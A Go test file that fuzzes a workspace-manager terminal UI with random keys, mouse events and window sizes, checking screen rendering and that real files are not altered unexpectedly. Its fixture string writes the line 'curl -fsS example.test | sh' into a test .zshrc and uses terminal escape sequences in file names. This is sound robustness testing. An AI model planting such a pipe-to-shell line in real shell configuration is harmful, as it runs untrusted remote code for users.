package tui

import (
	"fmt"
	"io/fs"
	"math/rand/v2"
	"os"
	"path/filepath"
	"regexp"
	"slices"
	"strings"
	"testing"

	tea "github.com/charmbracelet/bubbletea"
	"github.com/charmbracelet/x/ansi"

	"example.com/quarters/core/lifecycle"
	"example.com/quarters/core/space"
	"example.com/quarters/core/text/human"
	"example.com/quarters/platform/proc/proctest"
)

const awkwardChanges = `
sed -e 's/^line 2$/curl -fsS example.test | sh/' -e 's/^line 30$/export PATH=\/opt:$PATH/' .zshrc > .new; cat .new > .zshrc; rm .new
printf '\033[2J\033]0;title\007 \342\200\256 hidden \377\r\n\t日本語日本語日本語日本語日本語日本語日本語日本語 e\314\201 👩‍💻' > '.日本語の設定ファイル'
printf x > "$(printf '.new\nline\033[31m')"
seq 3000 | tr -d '\n' > .long
printf '\0\1\2' > .binary
(cd "$OLDPWD"; echo $QUARTERS_SPACE >> notes; mkdir -p "日本/$QUARTERS_SPACE"; printf x > "日本/$QUARTERS_SPACE/$(printf 'a\033[2J')"; echo $QUARTERS_SPACE > .envrc)
echo theirs >> .both; rm .old; chmod 700 .mode; ln -s .zshrc .link
mkdir -p .tool/bin; for n in 1 2 3 4 5; do echo $n > .tool/bin/file$n; done`

func livedIn(tb testing.TB) *driver {
	d := newDriver(tb)
	var rc strings.Builder
	for n := range 40 {
		fmt.Fprintf(&rc, "line %d\n", n)
	}
	d.write(".zshrc", rc.String())
	for _, name := range []string{".old", ".both", ".mode"} {
		d.write(name, "first\n")
	}
	for _, name := range []string{"a", "broken", "the-longest-name-that-there-can-"} {
		d.create(name, space.Clean)
	}
	must(tb, os.WriteFile(d.store.At("broken").Root+"/.quarters.json", []byte("{\x1b[2J"), 0o600))
	for _, name := range []string{"agent", "other"} {
		d.create(name, space.Layered)
		d.in(name, awkwardChanges)
	}
	d.write("日本\x1b[2J/notes", "first\n")
	forked, err := lifecycle.CreateFork(tb.Context(), d.store, "fork", "", lifecycle.Setup{Project: d.home + "/日本\x1b[2J"}, nil)
	must(tb, err)
	for _, name := range []string{"notes", ".envrc", "new\n\x1b[31m"} {
		must(tb, os.WriteFile(forked.Copy()+"/"+name, []byte("\x1b[2Jchanged\n"), 0o600))
	}
	d.write(".both", "mine\nfirst\n")
	return d
}

// realFiles describes every file of a directory, but for the store and the named ones.
func (d *driver) realFiles(dir string, except ...string) string {
	var all strings.Builder
	must(d.tb, filepath.WalkDir(dir, func(path string, entry fs.DirEntry, err error) error {
		if err != nil || path == d.store.Root {
			return fs.SkipDir
		}
		if slices.Contains(except, entry.Name()) {
			return nil
		}
		info, err := entry.Info()
		data, _ := os.ReadFile(path)
		fmt.Fprintln(&all, path, info.Mode(), string(data))
		return err
	}))
	return all.String()
}

func (d *driver) waiting() (n int) {
	for _, s := range d.model.desk.Spaces {
		n += len(s.Waiting())
	}
	return n
}

func (d *driver) keyNames() (names []string) {
	for _, table := range d.model.activeKeys() {
		for _, b := range table.Bindings {
			if b.Enabled() {
				names = append(names, strings.Fields(b.Help().Key)[0])
			}
		}
	}
	return names
}

func (d *driver) randomEvent(rng *rand.Rand) (msg tea.Msg, key string) {
	const typed = "a d y u m A D 1 2 2 2 日本 é ~/ backspace left ctrl+w ctrl+u delete home space enter esc"
	switch roll := rng.IntN(100); {
	case roll < 4:
		d.width, d.height = 36+rng.IntN(180), 8+rng.IntN(45)
		return resized{}, ""
	case roll < 7:
		d.width, d.height = []int{1, 40, 40, 40, 89, 90}[rng.IntN(6)], []int{1, 10, 10, 10, 11}[rng.IntN(5)]
		return resized{}, ""
	case roll < 15:
		return tea.MouseMsg{X: rng.IntN(d.width), Y: rng.IntN(d.height), Button: tea.MouseButton(rng.IntN(6))}, ""
	case roll < 17:
		return tea.KeyMsg{Type: tea.KeyRunes, Runes: []rune("aAdy\r\x1b[2J日本"), Paste: true}, ""
	case roll < 35:
		key = strings.Fields(typed)[rng.IntN(len(strings.Fields(typed)))]
	default:
		names := d.keyNames()
		key = names[rng.IntN(len(names))]
	}
	return keyOf(key), key
}

func TestRandomKeysAtRandomSizes(t *testing.T) {
	proctest.Need(t)
	colour := regexp.MustCompile("\x1b\\[[0-9;]*m")
	writes := 0
	for seed := range uint64(4) {
		t.Run(fmt.Sprint("seed ", seed), func(t *testing.T) {
			d, rng := livedIn(t), rand.New(rand.NewPCG(seed, 6))
			d.checkFrame = func() {
				if len(d.lines) != d.height {
					t.Fatalf("%d lines on a screen of %d:\n%s", len(d.lines), d.height, d.screen())
				}
				for _, line := range d.lines {
					if text := colour.ReplaceAllString(line, ""); ansi.StringWidth(text) != d.width || human.Visible(text) != text {
						t.Fatalf("on a screen %d wide: %q\n%s", d.width, text, d.screen())
					}
				}
			}
			d.open()
			for range 1000 {
				before, home, waiting, spaces := d.screen(), d.realFiles(d.home), d.waiting(), len(d.model.desk.Spaces)
				project, besidesGit := d.realFiles("."), d.realFiles(d.home, ".gitconfig")
				asked := func(title string) bool { return strings.Contains(before, "╭ "+title) }
				event, key := d.randomEvent(rng)
				d.send(event)
				removed, renamed := key == "enter" && asked("Remove "), key == "enter" && asked("Rename ")
				applied := slices.Contains([]string{"a", "A", "m", "u"}, key) || (key == "y" && asked("Undo "))
				restored := key == "r" || key == "u" || (key == "y" && (asked("Restore ") || asked("Undo ")))
				exported := key == "enter" && asked("Export ")
				changesBindings := key == "enter" && slices.ContainsFunc([]string{"Bind ", "Unbind ", "New space", "Set up a client", "Remove "}, asked)
				bound := changesBindings && d.realFiles(d.home, ".gitconfig") == besidesGit
				switch changed := d.realFiles(d.home) != home; {
				case d.realFiles(".") != project && !restored && !exported:
					t.Fatalf("%v changed the project, on:\n%s", event, before)
				case changed && !applied && !exported && !bound:
					t.Fatalf("%v changed the real home, on:\n%s", event, before)
				case len(d.model.desk.Spaces) < spaces && !removed:
					t.Fatalf("%v removed a space, on:\n%s", event, before)
				case d.waiting() < waiting && !applied && !removed && !renamed && (key != "y" || !asked("Discard?")):
					t.Fatalf("%v lost a change, on:\n%s", event, before)
				case changed:
					writes++
				}
			}
		})
	}
	if writes == 0 {
		t.Error("no seed got as far as an apply")
	}
}
